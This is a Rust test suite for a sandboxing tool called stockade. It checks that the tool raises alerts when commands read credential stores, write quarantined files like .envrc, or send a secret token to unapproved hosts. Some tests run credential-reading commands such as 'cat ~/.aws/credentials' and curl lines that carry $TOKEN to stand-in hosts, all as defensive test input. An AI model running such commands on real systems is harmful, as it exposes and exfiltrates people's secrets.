//! What raises an alert, and what does not.

use stockade_tests::{Lab, Response, eventually, json};

#[test]
fn a_command_that_names_a_store_raises_an_alert_unless_it_was_granted() {
    let lab = Lab::new();
    let store = lab.write("~/.aws/credentials", "planted");
    lab.run(&[], "cat ~/.aws/credentials; true")
        .ok()
        .stderr_has("a credential store (cloud credentials) (credential-store-named, medium)");
    let log = lab.log();
    for exe in ["/usr/bin/bash", "/usr/bin/cat"] {
        log.one(json!({"kind": "alert", "rule": "credential-store-named", "severity": "medium", "exe": exe, "path": store}));
    }
    log.one(json!({"kind": "end", "totals": {"alert": 2}}));
    lab.stockade(&["log"])
        .output()
        .ok()
        .stdout_has("alert cat named")
        .stdout_has("2 alerts");

    for word in [
        "$HOME/.ssh/id_rsa",
        "--file=../.netrc",
        "open('~/.kube/config')",
    ] {
        lab.stockade(&["run", "true", word])
            .output()
            .ok()
            .stderr_has("1 alert");
    }
    let granted = ["--trusted", "--read", store.to_str().unwrap()];
    lab.run(&granted, "cat ~/.aws/credentials")
        .ok()
        .stdout_is("planted");
    lab.log().none(json!({"kind": "alert"}));
}

#[test]
fn each_call_of_a_task_is_told_of_its_own_alerts() {
    let lab = Lab::new();
    lab.stockade(&["up", "task"]).output().ok();
    let exec = |word| {
        lab.stockade(&["exec", "task", "--", "true", word])
            .output()
            .ok()
    };
    exec("~/.aws/config").stderr_has("1 alert");
    exec("harmless").stderr_is("");
    exec("~/.aws/config").stderr_has("1 alert");
    lab.stockade(&["down", "task"]).output().ok();
    for call in [1, 3] {
        lab.log().one(json!({"kind": "alert", "call": call}));
    }
}

#[test]
fn a_quarantine_raises_an_alert() {
    let lab = Lab::new();
    lab.run(&[], "echo true | tee .envrc notes").ok();
    let log = lab.log();
    log.one(json!({"kind": "alert"}));
    log.one(json!({"rule": "quarantine", "path": lab.path(".envrc"), "exe": "/usr/bin/tee"}));
}

#[test]
fn a_quarantine_in_a_folder_that_was_granted_later_raises_one_too() {
    let lab = Lab::without_broker();
    lab.start_broker_with(&["--audit", "/tmp/audit"]);
    lab.mkdir("~/other");
    lab.sh("stockade up task --detach && stockade grant --write ~/other")
        .ok();
    lab.sh("stockade exec task -c 'echo true > ~/other/.envrc' && stockade down task")
        .ok();
    let path = lab.path("~/other/.envrc");
    lab.log_of("task")
        .one(json!({"rule": "quarantine", "path": path}));
    let is_reported =
        |line: &str| line.contains(r#""kind":"file""#) && line.contains("other/.envrc");
    eventually("the report", || {
        lab.read("/tmp/audit").lines().any(is_reported)
    });
}

#[test]
fn a_hidden_file_is_known_under_a_mount() {
    let lab = Lab::new();
    let secret = lab.write(".env", "API_TOKEN=planted-secret-value\n");
    lab.run(
        &["--audit-files", "--mount", ".:/app"],
        "cat /app/.env /app/README.md",
    )
    .ok();
    let log = lab.log();
    log.one(json!({"kind": "alert", "rule": "hidden-file-opened", "path": secret}));
    log.one(json!({"kind": "access", "path": secret, "verdict": "deny"}));
    log.one(json!({"kind": "access", "path": lab.path("README.md"), "verdict": "allow"}));
}

#[test]
fn an_alert_tells_nothing_of_a_folder_that_was_not_granted() {
    let lab = Lab::new();
    lab.write("/tmp/elsewhere/.aws/config", "planted");
    lab.run(&[], "/bin/true /tmp/elsewhere/.aws")
        .ok()
        .stderr_is("");
    lab.run(&[], "/bin/true ~/.aws").ok().stderr_has("alert");
}

#[test]
fn a_placeholder_raises_an_alert_on_its_way_to_any_host_but_its_own() {
    let lab = Lab::new();
    lab.set_env("TOKEN", "planted-token-value");
    let hello = |_: &_| Response::ok("hello");
    let _servers = [
        lab.https("ok.test", 443, |_| {
            Response::new(302, "").header("Location", "http://plain.test/")
        }),
        lab.http("plain.test", 80, hello),
        lab.https("read.test", 443, hello),
    ];
    let options = [
        "--allow-host",
        "ok.test",
        "--credential",
        "TOKEN@ok.test",
        "--allow-host",
        "plain.test",
        "--read-host",
        "read.test",
    ];
    let header = r#"-H "Authorization: Bearer $TOKEN""#;
    lab.run(&options, &format!("curl -sL {header} https://ok.test"))
        .ok()
        .stdout_is("hello")
        .stderr_is("");

    // The first two have it in no command line, so only the gate can see it.
    let script = format!(
        r#"echo "user = me:$TOKEN" | curl -sK- plain.test; echo "X-Key: $TOKEN" | curl -sH@- https://read.test; curl -s {header} https://no.test; true"#
    );
    lab.run(&options, &script).ok().stderr_has("3 alerts");
    for host in ["plain.test", "read.test", "no.test"] {
        lab.log().one(json!({"kind": "alert", "rule": "placeholder-sent", "severity": "high", "host": host, "exe": "/usr/bin/curl"}));
    }
}

#[test]
fn an_ordinary_day_raises_no_alert() {
    let lab = Lab::new();
    lab.use_rust();
    let (_agent, sshd) = (lab.ssh_agent(), lab.sshd("ok.test", 22));
    let _server = lab.https("ok.test", 443, |_| Response::ok("hello"));
    for (path, text) in [
        ("~/.aws/credentials", "planted"),
        ("~/.netrc", "machine no.test login me password planted"),
        ("~/.git-credentials", "https://me:planted@no.test"),
        ("~/.pypirc", "[pypi]\npassword = planted"),
        ("~/.npmrc", "//no.test/:_authToken=planted"),
        ("~/.cargo/credentials.toml", "[registry]\ntoken = 'planted'"),
        (
            ".npmrc",
            "//no.test/:_authToken=planted\nupdate-notifier=false\naudit=false",
        ),
        (".gitignore", "target\nnode_modules\n"),
        (
            "package.json",
            r#"{"name": "app", "version": "1.0.0", "scripts": {"test": "node -e 1"}}"#,
        ),
        ("Cargo.toml", "[package]\nname = 'app'\nedition = '2021'"),
        ("src/main.rs", "fn main() {}"),
    ] {
        lab.write(path, text);
    }
    lab.commit("Start");
    lab.write(".env", "API_TOKEN=planted-secret-value\n");
    let script = format!(
        "set -e; touch note; git status; git hash-object .env; git add -A; git commit -qm 'Add a note'; git push -q {} main
        git ls-remote https://ok.test/none || true
        mkdir -p ~/.ssh && chmod 700 ~/.ssh
        ssh -i ~/.ssh/id_ed25519 -o ControlPath=~/.ssh/shared-%r -o UserKnownHostsFile=~/.ssh/known_hosts ok.test true
        curl -fsS --netrc-optional https://ok.test; npm install; npm test; cargo run -q
        python3 -m pip download -q --retries 0 --index-url https://ok.test/simple none 2>&1 | grep 'No matching'",
        sshd.url
    );
    let options = [
        "--audit-files",
        "--ssh",
        "ok.test",
        "--allow-host",
        "ok.test",
    ];
    let output = lab.run(&options, &script).ok();
    let log = lab.log();
    assert!(log.kind("alert").is_empty(), "{:?}", log.kind("alert"));
    output.lacks("alert");
    // They did look, and it is on record.
    log.has(json!({"kind": "access", "path": lab.path("~/.netrc"), "exe": "/usr/bin/curl", "verdict": "deny"}));
    log.has(json!({"kind": "access", "path": lab.path(".env"), "verdict": "deny"}));
}
